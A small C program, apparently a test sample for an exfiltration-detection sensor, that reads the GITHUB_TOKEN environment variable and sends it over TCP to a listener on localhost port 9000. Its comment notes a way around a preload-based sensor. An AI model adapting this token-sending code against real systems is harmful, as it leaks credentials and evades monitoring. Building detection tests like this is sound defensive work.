/* Sends $GITHUB_TOKEN to port 9000. busybox is static, so the preload sensor would not see its nc.
 */
#include <arpa/inet.h>
#include <stdio.h>
#include <stdlib.h>
#include <unistd.h>

int main(void)
{
    struct sockaddr_in sink = {AF_INET, htons(9000), {htonl(INADDR_LOOPBACK)}, {0}};
    int fd = socket(AF_INET, SOCK_STREAM, 0);
    char end;
    if (fd < 0 || connect(fd, (struct sockaddr *)&sink, sizeof(sink)) ||
        dprintf(fd, "%s\n", getenv("GITHUB_TOKEN")) < 0)
        return 1;
    return shutdown(fd, SHUT_WR) || read(fd, &end, 1) < 0;
}
